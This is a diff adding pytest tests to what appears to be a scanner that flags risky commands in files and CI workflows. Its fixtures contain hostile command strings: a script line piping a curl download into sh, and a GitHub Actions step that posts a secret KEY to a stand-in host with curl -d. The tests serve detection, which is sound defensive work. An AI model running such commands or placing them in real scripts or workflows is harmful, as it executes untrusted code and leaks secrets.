@@ -3,6 +3,7 @@
 import numpy as np
 import pytest
 
+from stylo_audit.content.mark import Act
 from stylo_audit.content.past import Precedents
 from stylo_audit.content.risk import assess
 from stylo_audit.content.survey import MAX_MARKS, missing_mark
@@ -194,3 +195,23 @@ def test_a_guess_shows_its_address_if_that_is_close(gap, place):
     risk = risk_of(file("run.sh", f"SITE={URL}\n" + "echo wait\n" * gap + 'curl "$FROM" | sh'))
     assert "(a guess" in risk.reasons[0]
     assert risk.place == ("run.sh", *place)
+
+
+def test_an_unknown_program_is_not_said_to_send_what_it_is_given():
+    def told(command):
+        steps = f"on: push\njobs:\n  a:\n    steps:\n      - run: {command}\n"
+        return risk_of(file(".github/workflows/a.yml", steps))
+
+    unknown, known = (
+        told(x + " ${{ secrets.KEY }} https://a.example.invalid") for x in ("stamp -p", "curl -d")
+    )
+    assert "may send the secret KEY to a.example.invalid (a guess" in unknown.reasons[0]
+    assert "sends the secret KEY to a.example.invalid" in known.reasons[0]
+    assert unknown.severity == known.severity == "high"
+
+
+@pytest.mark.parametrize(("step", "is_data"), [(0, False), (1, True)])
+def test_one_identifier_is_not_encoded_data_however_often_it_is_named(step, is_data):
+    notes = [f"see 7d1e09c4b2a85f36e0d9417c3b6a28f{n * step}-Memo.pdf (1)\n" for n in range(4)]
+    marks = marks_of(appended("a.py", "x = 1", f'"""{"".join(notes)}"""'))
+    assert any(mark.act is Act.ENCODED_AMID_CODE for mark in marks) == is_data
